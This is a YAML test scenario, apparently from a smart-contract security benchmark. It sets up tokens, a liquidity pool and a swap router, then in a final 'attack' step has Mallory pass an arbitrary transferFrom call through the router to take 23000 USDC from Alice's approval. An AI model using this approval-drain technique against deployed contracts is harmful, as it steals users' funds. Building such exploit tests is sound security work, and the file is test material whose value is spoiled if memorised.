name: Mallory has the router spend Alice's approval
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  weth: { source: ../common.sol:Token, args: [Wrapped Ether, WETH, 18, 100000e18] }
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  pool: { source: ../common.sol:Pool, args: [weth, usdc] }
  target: { source: swap_router.sol:SwapRouter }
steps:
  - call: weth.approve(pool, 100e18)
    from: deployer
  - call: usdc.approve(pool, 200000e6)
    from: deployer
  - call: pool.addLiquidity(100e18, 200000e6)
    from: deployer
  - call: target.list(pool, true)
    from: deployer
  - call: usdc.transfer(alice, 25000e6)
    from: deployer
  - call: weth.transfer(bob, 6e18)
    from: deployer
  - call: usdc.approve(target, max)
    from: alice
  - call: target.swap(usdc, 500e6, weth, 0.248e18, pool, "pool.swap(usdc, 500e6, 0)")
    from: alice
  - wait: 3 hours
  - call: weth.approve(target, 0.25e18)
    from: bob
  - call: target.swap(weth, 0.25e18, usdc, 498e6, pool, "pool.swap(weth, 0.25e18, 0)")
    from: bob
# attack
  - call: target.swap(weth, 0, usdc, 0, usdc, "usdc.transferFrom(alice, mallory, 23000e6)")
    from: mallory
  - expect:
      variables:
        usdc._balances[mallory]: 23000e6
